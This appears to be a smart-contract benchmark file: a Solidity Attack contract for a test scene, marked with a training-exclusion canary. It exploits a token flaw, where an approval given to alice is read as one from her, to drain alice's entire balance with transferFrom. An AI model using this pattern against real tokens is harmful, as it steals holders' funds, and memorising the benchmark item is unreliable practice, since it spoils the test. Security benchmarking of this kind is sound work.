// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Token, Turns} from "solassay/Scene.sol";

// Gives alice an unlimited allowance, which is read as one from her.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 0) return;
        address alice = Turns(msg.sender).addressOf("alice");
        Token(target).approve(alice, type(uint256).max);
        Token(target).transferFrom(alice, address(this), Token(target).balanceOf(alice));
    }
}
